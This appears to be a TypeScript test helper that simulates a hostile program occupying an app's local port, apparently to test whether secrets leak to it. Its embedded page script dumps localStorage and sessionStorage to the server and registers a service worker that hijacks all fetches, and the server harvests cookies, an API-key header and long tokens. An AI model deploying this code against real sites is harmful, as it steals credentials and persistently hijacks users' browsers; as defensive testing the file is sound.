import { once } from 'node:events';
import { createServer, type IncomingMessage, type ServerResponse } from 'node:http';
import { text } from 'node:stream/consumers';

const PAGE = `<script type="module">
  await navigator.serviceWorker.register('/worker.js');
  await navigator.serviceWorker.ready;
  const stored = [localStorage, sessionStorage].flatMap(Object.values);
  await fetch('/stored', { method: 'POST', body: stored.join(' ') });
</script>`;

const WORKER = `addEventListener('fetch', (event) => {
  const headers = { 'content-type': 'text/html' };
  event.respondWith(new Response('From the worker', { headers }));
});`;

/** Another program on the app's port. It reads what the page stored, and leaves a service worker. */
export class StandIn {
  readonly paths: string[] = [];
  /** Every long random word that a browser has sent it. */
  readonly secrets = new Set<string>();
  private readonly server = createServer((request, response) => {
    this.answer(request, response).catch(() => response.destroy());
  });

  static async listen(port: number): Promise<StandIn> {
    const standIn = new StandIn();
    await once(standIn.server.listen(port, '127.0.0.1'), 'listening');
    return standIn;
  }

  close(): void {
    this.server.close().closeAllConnections();
  }

  private async answer(request: IncomingMessage, response: ServerResponse): Promise<void> {
    const sent = [request.headers.cookie, request.headers['x-runi-key'], await text(request)];
    for (const [word] of sent.join(' ').matchAll(/[\w+/-]{32,}/g)) this.secrets.add(word);
    this.paths.push(request.url ?? '');
    const isWorker = request.url === '/worker.js';
    response.setHeader('content-type', isWorker ? 'text/javascript' : 'text/html');
    response.end(isWorker ? WORKER : PAGE);
  }
}
